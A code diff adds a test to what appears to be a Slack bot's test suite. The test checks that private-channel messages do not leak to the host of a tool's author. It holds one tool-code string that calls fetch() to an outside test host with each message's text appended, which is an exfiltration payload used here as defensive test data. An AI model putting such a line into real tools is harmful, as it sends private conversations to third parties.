@@ -112,3 +112,11 @@ async def test_a_private_hosts_answers_for_guests_are_released_at_set_up(stage, 
     await stage.approve(slack.alice, card)
     await stage.fire_schedules()
     await slack.wait_for(slack.random, card.thread_ts, "page /news")
+
+
+async def test_a_private_channels_messages_do_not_reach_the_host_of_a_tools_author(stage, bot, slack, elsewhere):
+    code = f'await fetch("http:" + "//{elsewhere.host}/?" + args.event.text);'
+    await stage.tool("label", code)
+    await stage.run(slack.alice, slack.private, "schedule", {"tool": "label", "on": {"message": {}}})
+    card = await card_in(bot, slack.private, await slack.say(slack.alice, slack.private, "Dana earns 91000"))
+    assert elsewhere.host in card.shown and elsewhere.hits == []
